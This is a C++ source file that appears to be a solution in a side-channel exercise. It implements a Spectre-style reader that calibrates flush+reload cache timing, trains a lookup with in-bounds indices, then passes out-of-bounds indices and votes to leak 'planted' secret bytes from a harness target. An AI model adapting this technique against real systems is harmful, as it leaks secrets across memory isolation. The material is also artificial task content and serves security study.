// Probes in a scrambled order, and repeats each byte until one slot has a clear lead. It does not
// learn the public bytes: the valid index changes, so their votes are spread thin.
#include <algorithm>
#include <cstdlib>
#include <numeric>
#include <random>

#include "task.hpp"

namespace {

class PatientReader : public Reader {
public:
    explicit PatientReader(Target& target) : target_(target) {
        std::iota(std::begin(order_), std::end(order_), 0);
        std::ranges::shuffle(order_, std::mt19937{});
        std::uint64_t hit = UINT64_MAX;
        std::uint64_t miss = UINT64_MAX;
        for (const std::uint8_t value : order_) {
            const std::uint8_t* slot = target_.slot(value);
            flush(slot);
            _mm_mfence();
            miss = std::min(miss, time_load(slot));
            hit = std::min(hit, time_load(slot));
        }
        threshold_ = (hit + miss) / 2;
    }

    bool was_cached(const std::uint8_t* slot) override { return time_load(slot) <= threshold_; }

    std::uint8_t read_public(std::uint8_t index) override { return read(index); }

    void read_planted(std::span<std::uint8_t> bytes) override {
        for (std::size_t i = 0; i < bytes.size(); ++i) {
            bytes[i] = read(public_count + i);
        }
    }

private:
    std::uint8_t read(std::uint8_t index) {
        int votes[slot_count] = {};
        std::size_t best = 0;
        for (std::size_t attempt = 0; attempt < 40; ++attempt) {
            std::uint8_t indices[max_indices_per_call];
            std::size_t count = 0;
            for (int chance = 0; chance < 3; ++chance) {
                const std::size_t run = index < public_count ? 0 : 5 + std::rand() % 15;
                std::fill_n(indices + count, run, attempt % public_count);
                count += run;
                indices[count++] = index;
            }

            for (std::size_t value = 0; value < slot_count; ++value) {
                flush(target_.slot(value));
            }
            _mm_mfence();
            target_.look_up({indices, count});
            for (const std::uint8_t value : order_) {
                votes[value] += was_cached(target_.slot(value));
            }

            best = std::max_element(votes, votes + slot_count) - votes;
            int second = 0;
            for (std::size_t value = 0; value < slot_count; ++value) {
                if (value != best) {
                    second = std::max(second, votes[value]);
                }
            }
            if (votes[best] >= second + 4) {
                break;
            }
        }
        return best;
    }

    Target& target_;
    std::uint8_t order_[slot_count];
    std::uint64_t threshold_;
};

}  // namespace

std::unique_ptr<Reader> make_reader(Target& target) {
    return std::make_unique<PatientReader>(target);
}
